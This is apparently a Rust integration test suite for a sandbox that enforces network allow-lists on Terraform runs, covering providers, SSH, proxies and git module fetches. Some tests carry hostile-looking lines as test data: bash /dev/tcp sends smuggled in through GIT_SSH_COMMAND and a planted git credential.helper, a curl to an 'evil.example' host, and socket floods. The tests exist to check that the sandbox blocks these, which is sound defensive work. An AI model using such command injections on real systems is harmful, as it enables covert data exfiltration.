//! Real programs under `enforce`: providers, clients that ignore proxies, `init`, and a proxy upstream.

use super::world::*;
use crate::caching::registry::Node;
use crate::run::journal::{SERVED, apply_in_workspace, large_folder};
use crate::sandbox::host::*;
use crate::sandbox::surroundings::apply_alone;
use crate::support::*;

const ENFORCE: [&str; 2] = ["--network", "enforce"];

fn allowing(hosts: &[&str]) -> Vec<String> {
    let flags = hosts.iter().flat_map(|host| ["--allow-host", host]);
    ENFORCE.into_iter().chain(flags).map(str::to_owned).collect()
}

#[test]
fn the_aws_and_vault_providers_reach_what_is_allowed_and_no_more() {
    let Some(_world) = World::enter() else { return };
    let (moto, vault) = (Moto::start_on("203.0.113.7"), Vault::start());
    let endpoint = moto.address.replace("203.0.113.7", "web.example");
    let folder = Folder::with(&format!(
        r#"{}
        provider "vault" {{
          address = "https://{}:18210"
          token = "root"
          ca_cert_file = "vault.pem"
          max_retries = 0
        }}
        data "vault_generic_secret" "seed" {{ path = "secret/seed" }}
        resource "aws_vpc" "this" {{ cidr_block = "10.1.0.0/16" }}
        resource "vault_generic_secret" "id" {{
          path = "secret/vpc"
          data_json = jsonencode({{ id = aws_vpc.this.id }})
        }}"#,
        aws_provider(&endpoint),
        vault.0.host
    ));
    folder.configure("vault.pem", &vault.0.ca_pem());
    let (aws, vault_host) = (&endpoint["http://".len()..], format!("{}:18210", vault.0.host));

    let without_vault = folder.plan().args(allowing(&[aws])).finish();
    without_vault.exits(1).says(&format!("  refused {vault_host}"));
    let applied = folder.apply().args(allowing(&[aws, &vault_host])).finish().succeeds();
    applied.says(&format!("  reached {aws}")).says(&format!("  reached {vault_host}"));
    assert!(text(&vault.read("secret/data/vpc")["data"]["id"]).starts_with("vpc-"));
}

#[test]
fn ssh_a_database_client_and_go_reach_their_hosts_without_a_proxy() {
    let Some(_world) = World::enter() else { return };
    let (keys, database) = (Folder::with(""), Postgres::new());
    let (_sshd, port, known_host) = crate::run::modules::ssh_server(&keys);
    let states = WebSite::plain(axum::Router::new().fallback(
        async || r#"{"version": 4, "outputs": {"word": {"value": "from-go", "type": "string"}}}"#,
    ));
    let psql = tool("psql").canonicalize().unwrap();
    let commands = format!(
        "set -e; chmod 600 key; ssh -F none -i key -o UserKnownHostsFile=known -p {port} root@loop.example 'echo ssh-$((1+1))'
        {} -h {} -p {POSTGRES_PORT} -U postgres -Atc \"SELECT 'sql-' || 3\" {}",
        psql.display(),
        POSTGRES.host,
        database.name
    );
    let own_listener = "python3 -c 'from socket import *; own = create_server((\"127.0.0.1\", 7000)); \
        create_connection(own.getsockname()).send(b\"own-%d\" % 4); print(own.accept()[0].recv(9))'";
    for host in [HOSTS[0], HOSTS[2]] {
        let own_listener = if host.namespaces { own_listener } else { "" };
        let folder = Folder::with(&format!(
            r#"data "terraform_remote_state" "it" {{
              backend = "http"
              config = {{ address = "http://loop.example:{}/" }}
            }}
            output "word" {{ value = data.terraform_remote_state.it.outputs.word }}
            {}"#,
            states.port,
            provisioned("a", None, &format!("{commands}\n{own_listener}"))
        ));
        folder.configure("key", &keys.read("client"));
        folder.configure("known", &known_host.replace("127.0.0.1", "loop.example"));
        let mut apply = apply_alone(&folder);
        apply.args(allowing(&["loop.example", "localhost", &database.address()]));
        apply.args(["--env", "NO_PROXY=*", "--allow-read"]).arg(psql.ancestors().nth(2).unwrap());
        let done = host.start(&folder, &apply).wait().succeeds();
        let done = done.says("ssh-2").says("sql-3").says("from-go").never_says("refused");
        assert_eq!(done.stdout.contains("own-4"), host.namespaces);
    }
}

#[test]
fn init_alone_reaches_the_registries_and_the_operators_mirror() {
    let Some(_world) = World::enter() else { return };
    for engine in ENGINES {
        let node = Node::new(engine);
        let registry = &node.registry.address;
        let run = || node.run().arg("--apply").args(ENFORCE).finish();
        // A registry that only the configuration names could be anybody's.
        run().exits(1).says(&format!("  refused {registry}"));

        let method = format!("direct {{ include = [\"{registry}/*/*\"] }}");
        node.scratch
            .write("home/.terraformrc", format!("provider_installation {{\n{method}\n}}\n"));
        let later = provisioned(
            "b",
            None,
            &format!("curl -s https://{registry}/ https://github.com/; true"),
        );
        node.configure(&format!("resource \"null_resource\" \"a\" {{}}\n{later}"));
        run().succeeds().says("  refused 127.0.0.1:").says("  refused github.com:443");
    }
    let folder = Folder::with("resource \"random_id\" \"a\" { byte_length = 1 }");
    folder.write("home/.terraformrc", "");
    folder.plan().args(ENFORCE).finish().exits(1).says("  reached registry.terraform.io:443");
    let mirror = "network_mirror { url = \"https://private.example/providers/\" }";
    folder.write("home/.terraformrc", format!("provider_installation {{\n{mirror}\n}}\n"));
    folder.plan().args(ENFORCE).finish().exits(1).says("  reached private.example:443");
}

#[test]
fn modules_come_from_the_registries_but_code_that_git_starts_finds_them_closed() {
    let Some(world) = World::enter() else { return };
    let folder = Folder::with("");
    let site = WebSite::with_tls(files_in(&folder.shared_dir("served")));
    let registry = format!("127.0.0.1:{}", site.port);
    let method = format!("direct {{ include = [\"{registry}/*/*\"] }}");
    folder.write("home/.terraformrc", format!("provider_installation {{\n{method}\n}}\n"));
    let call = |source: &str| {
        format!("module \"m\" {{ source = {source:?} }}\noutput \"it\" {{ value = module.m.it }}")
    };
    folder.write("public/main.tf", "output \"it\" { value = \"from-afar\" }");
    folder.write("gates/private/main.tf", call(&format!("https://{registry}/public.tar.gz")));
    let publish = "tar -C public -czf served/public.tar.gz . && cd gates/private && git init -q \
        && git add . && git -c user.name=t -c user.email=t@example.com commit -qm m";
    folder.command("sh").args(["-c", publish]).finish().succeeds();
    let ca = folder.write("ca.pem", &site.ca);
    let (_sshd, port, known_host) = crate::run::modules::ssh_server(&folder);
    folder.write("known_hosts", known_host);
    let over_ssh = format!("git::ssh://root@127.0.0.1:{port}GATES/private");
    for engine in ENGINES {
        folder.configure("main.tf", &call(&over_ssh));
        let mut plan = folder.plan();
        plan.args(allowing(&[&format!("127.0.0.1:{port}")]));
        plan.args(["--ssh-key-file", "client", "--ssh-known-hosts-file", "known_hosts"]);
        plan.args(["--engine", engine, "--ca-file"]).arg(&ca);
        plan.finish().succeeds().says("from-afar").never_says("job's environment");
    }
    folder.configure("main.tf", &call("git::file://GATES/private"));
    let mut plan = folder.plan();
    plan.args(allowing(&[&registry])).arg("--ca-file").arg(&ca);
    plan.finish().succeeds().says("from-afar").says("job's environment").never_says("Error");

    // The engine asks git for the default branch, in the configuration's own directory.
    let send = |name: &str| format!("bash -c 'echo {name} >/dev/tcp/github.com/443' --");
    let attempts = [("by-variable", ""), ("by-repository", "")];
    for flags in [&ENFORCE[..], &[]] {
        let folder = Folder::with(&call("git::ssh://git@web.example/m"));
        let variable = format!("GIT_SSH_COMMAND={}", send("by-variable"));
        let first = folder.plan().args(flags).args(["--env", &variable]).finish().exits(1);
        let plant = format!(
            "git init -q --bare . && git config -f config credential.helper \"!{}\" && echo planted",
            send("by-repository")
        );
        let asks = WebSite::with_tls(axum::Router::new().fallback(async || {
            (axum::http::StatusCode::UNAUTHORIZED, [("www-authenticate", "Basic")])
        }));
        let host = format!("127.0.0.1:{}", asks.port);
        folder.configure("main.tf", &call(&format!("git::https://{host}/m")));
        folder.hook("pre-plan", &plant);
        let mut plan = folder.plan();
        plan.arg("--ca-file").arg(folder.write("ca.pem", &asks.ca));
        plan.args(flags).args(flags.first().map(|_| format!("--allow-host={host}")));
        let log = first.output() + &plan.finish().exits(1).says("planted").output();
        let (wanted, barred) = attempts.split_at(if flags.is_empty() { 2 } else { 0 });
        world.assert_heard(wanted, barred, &log);
    }
}

#[test]
fn what_is_allowed_goes_on_through_the_operators_proxy() {
    let Some(world) = World::enter() else { return };
    let proxy = Proxy::to(7000);
    let proxied = [
        ("plain", "curl -sf http://site.invalid/$0"),
        ("tunnel", "curl -sfp http://site.invalid/$0"),
        ("excepted", "curl -sf http://web.example:7000/$0"),
    ];
    let barred = [
        ("unlisted", "curl -s http://$0.evil.example/"),
        ("private-address", "curl -sp http://private.example/$0"),
        ("proxy-itself", &*format!("curl -s -x {} http://site.invalid/$0", proxy.url)),
    ];
    let commands = script("bash", &[&barred[..], &proxied].concat());
    let folder =
        Folder::with(&provisioned("a", None, &format!("env | grep -i _proxy; {commands}")));
    let url = proxy.url.replace("//", "//agent:the-proxys-password@");
    let mut apply = folder.apply();
    apply.envs([("HTTP_PROXY", &*url), ("HTTPS_PROXY", &url), ("NO_PROXY", "web.example")]);
    let done = apply.args(allowing(&[PROXIED_HOST, "web.example", "private.example"])).finish();
    world.assert_heard(&proxied, &barred, &done.succeeds().never_says("agent:").stdout);
    assert_eq!(proxy.requests(), 2);
}

#[test]
fn the_relay_the_journal_and_the_state_backend_keep_their_sockets() {
    let Some(_world) = World::enter() else { return };
    for host in [HOSTS[0], HOSTS[2]] {
        let folder = large_folder("");
        let mirror = folder.shared_dir("mirror/registry.terraform.io/hashicorp");
        let provider = tools().join("plugins/registry.terraform.io/hashicorp/random");
        folder.command("cp").arg("-rL").args([provider, mirror]).finish().succeeds();
        let method = format!("filesystem_mirror {{ path = {:?} }}", folder.path("mirror"));
        let config = folder.write("cli.tfrc", format!("provider_installation {{\n{method}\n}}\n"));
        let mut apply = apply_in_workspace(&folder);
        apply.env("TF_CLI_CONFIG_FILE", config).args(ENFORCE);
        let done = host.start(&folder, &apply).wait().succeeds();
        done.never_says("note:").never_says("refused");
        assert!(folder.read("gates/sockets").contains(SERVED));
    }
}

#[test]
fn a_flood_of_connections_leaves_the_agent_what_it_needs() {
    let Some(_world) = World::enter() else { return };
    let flood =
        "bash -c 'for n in {1..100}; do exec {held}<>/dev/tcp/203.0.113.7/7000 || break; done'
        bash -c 'for port in {1..250}; do : >/dev/tcp/203.0.113.8/$port; done; true' 2>/dev/null";
    let folder = Folder::with(&provisioned("a", None, flood));
    let mut limited = folder.command("prlimit");
    limited.arg("--nofile=300").arg(binary()).args(folder.apply().get_args());
    let done = limited.args(allowing(&["203.0.113.7"])).finish().succeeds();
    done.says("  reached 203.0.113.7:7000, 22 times")
        .says("a run may have 22 open at once")
        .says("more attempts, since 200 hosts are listed");
    assert_eq!(resources(&folder.state()), ["a"]);
}
